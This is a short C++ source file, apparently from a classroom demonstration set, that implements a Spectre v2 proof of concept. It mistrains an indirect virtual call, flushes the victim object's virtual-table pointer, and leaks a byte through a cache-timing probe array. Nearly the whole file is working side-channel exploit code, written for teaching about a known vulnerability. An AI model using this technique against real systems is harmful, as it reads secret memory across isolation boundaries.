// Spectre v2, through a virtual call on an object of another class than the one it was trained on.
#include "classroom.h"

struct alignas(128) Shape {
    virtual void draw() {}
    // It stays cached while the pointer to the virtual table is flushed.
    alignas(64) const char* label = "\1";
};

struct Labelled : Shape {
    void draw() override { sink &= probe[static_cast<uint8_t>(*label) * STRIDE]; }
};

APART void draw(Shape& shape) { shape.draw(); }

static void one_round(size_t offset) {
    static Labelled trainer;
    static Shape plain;
    plain.label = &planted[offset];
    for (int call = 0; call < 100; ++call) draw(trainer);
    flush_probe();
    _mm_clflush(&plain);
    _mm_mfence();
    draw(plain);
    scan(181);
}

int main(int argc, char** argv) { return demonstrate(argc, argv, one_round); }
